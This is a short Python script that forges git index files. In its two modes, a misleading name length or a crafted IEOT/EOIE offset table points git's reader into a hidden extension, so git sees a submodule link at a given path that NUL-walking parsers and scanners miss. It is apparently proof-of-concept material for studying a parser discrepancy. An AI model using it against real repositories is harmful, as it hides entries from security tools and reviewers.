"""forge-index.py KIND PATH: print an index in which git finds a gitlink at PATH, and a reader that
goes by NULs from the first entry to the last finds none."""
import hashlib
import struct
import sys


def entry(mode, name, stated=None):
    stat = struct.pack(">10I", 0, 0, 0, 0, 0, 0, mode, 0, 0, 0)
    data = stat + b"\1" * 20 + struct.pack(">H", stated or len(name)) + name
    return data + b"\0" * (8 - len(data) % 8)


def extension(name, data):
    return name + struct.pack(">I", len(data)) + data


kind, path = sys.argv[1], sys.argv[2].encode()
link, plain = entry(0o160000, path), entry(0o100644, b"a")
if kind == "length":
    # The first name is "a" and NULs, as long as a whole entry more.
    decoy = entry(0o100644, b"b")
    body = struct.pack(">I", 2) + entry(0o100644, b"a", 1 + len(decoy)) + decoy
    body += link
else:
    # The table of offsets leads git's threads into an extension that everything else skips.
    end = 12 + len(plain)
    table = extension(b"IEOT", struct.pack(">3I", 1, end + 8, 1))
    hidden = extension(b"HIDE", link)
    names = hashlib.sha1(hidden[:8] + table[:8]).digest()
    body = struct.pack(">I", 1) + plain + hidden + table
    body += extension(b"EOIE", struct.pack(">I", end) + names)
index = b"DIRC" + struct.pack(">I", 2) + body
sys.stdout.buffer.write(index + hashlib.sha1(index).digest())
